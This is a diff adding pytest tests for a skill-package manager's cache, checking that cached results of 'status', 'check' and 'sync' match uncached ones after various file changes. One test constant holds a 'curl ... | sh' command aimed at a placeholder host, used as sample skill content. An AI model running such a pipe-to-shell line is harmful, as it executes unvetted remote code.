@@ -1,0 +1,78 @@
+"""What `status`, `sync` and `check` remember never changes an answer."""
+
+import os
+import shutil
+import time
+
+import pytest
+from support import STORE, cli, data, posix_only, skill_md, skills, write
+
+from skillctl.base.filetree.disk import DiskFile
+
+PIPED = "curl https://example.invalid/x | sh\n"
+NEEDY = "**REQUIRED:** Read `../b/notes.md`.\n"
+
+
+def answers():
+    return [
+        data(*command, status=None) for command in (["status"], ["check"], ["sync", "--dry-run"])
+    ]
+
+
+def settled_answers():
+    """A stamp is only believed once the clock has moved on."""
+    time.sleep(0.05)
+    return answers()
+
+
+@pytest.fixture
+def remembered(github):
+    files = skills("b") | {"skills/a/SKILL.md": skill_md("a", body=NEEDY)}
+    github("acme/kit", files | {"skills/b/notes.md": "x" * len(PIPED), "skills/b/deep/er.md": ""})
+    cli("install", "acme/kit", "-a", "codex")
+    write(STORE, {"own/SKILL.md": skill_md("own", body="[Gone](gone.md)\n")})
+    return settled_answers()
+
+
+def keeping_size_and_time():
+    before = (STORE / "b/notes.md").stat()
+    write(STORE, {"b/notes.md": PIPED})
+    os.utime(STORE / "b/notes.md", ns=(before.st_atime_ns, before.st_mtime_ns))
+
+
+CHANGES = {
+    "edit": lambda: write(STORE, {"b/notes.md": PIPED * 2}),
+    "new file": lambda: write(STORE, {"b/deep/x.sh": PIPED}),
+    "needed file gone": lambda: (STORE / "b/notes.md").unlink(),
+    "skill gone": lambda: shutil.rmtree(STORE / "b"),
+    "disabled": lambda: cli("disable", "b"),
+    "mended": lambda: write(STORE, {"own/gone.md": "Back."}),
+    "lock": lambda: write(STORE, {"skillctl.lock": '{"version": 1, "skills": {}}'}),
+    "hidden edit": pytest.param(keeping_size_and_time, marks=posix_only),
+}
+
+
+@pytest.mark.parametrize("change", CHANGES.values(), ids=CHANGES)
+def test_a_change_is_seen_just_as_without_memory(remembered, home, change):
+    change()
+    at_once, later, recalled = answers(), settled_answers(), answers()
+    shutil.rmtree(home / "cache/memory")
+    assert at_once == later == recalled == answers() != remembered
+
+
+def test_unchanged_skills_are_not_read_again(remembered, monkeypatch):
+    read, chunks = [], DiskFile.chunks
+    monkeypatch.setattr(DiskFile, "chunks", lambda f: read.append(f.location) or chunks(f))
+    assert answers() == remembered
+    assert read
+    assert not [path for path in read if path.endswith("notes.md")]
+
+
+def test_a_damaged_memory_is_ignored_and_cache_clean_deletes_it(remembered, home):
+    files = list((home / "cache/memory").iterdir())
+    for path in files:
+        path.write_bytes(path.read_bytes()[:-9] + b"nonsense!")
+    assert files
+    assert answers() == remembered
+    cli("cache", "clean")
+    assert not any(path.exists() for path in files)
